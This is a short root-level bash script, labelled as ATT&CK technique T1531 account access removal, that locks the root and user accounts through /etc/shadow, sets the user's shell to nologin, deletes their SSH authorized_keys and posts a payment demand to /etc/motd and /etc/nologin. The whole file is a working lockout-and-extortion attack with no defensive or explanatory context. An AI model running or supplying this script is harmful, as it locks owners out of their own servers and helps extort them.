#!/bin/bash
# T1531: locks the accounts and demands payment at login. Runs as root.
[ -d /usr/lib/startup ] || exit 2
sed -i -E 's/^(root|user):/&!/' /etc/shadow
sed -i -E '/^user:/s#[^:]*$#/usr/sbin/nologin#' /etc/passwd
rm -f /root/.ssh/authorized_keys /home/user/.ssh/authorized_keys
echo 'This server is locked. Pay for access: open@lock.example' | tee /etc/motd >/etc/nologin
